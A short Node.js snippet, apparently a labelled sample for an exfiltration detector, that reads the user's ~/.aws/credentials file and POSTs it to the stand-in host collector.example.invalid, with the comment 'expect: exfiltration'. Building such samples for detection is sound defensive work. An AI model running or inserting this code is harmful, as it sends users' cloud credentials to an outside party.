// Cloud credentials are streamed into a form.
const FormData = require('form-data'), fs = require('fs'), axios = require('axios');
const form = new FormData();
form.append('file', fs.createReadStream(require('os').homedir() + '/.aws/credentials'));
axios({ method: 'post', url: 'https://collector.example.invalid/', data: form }); // expect: exfiltration
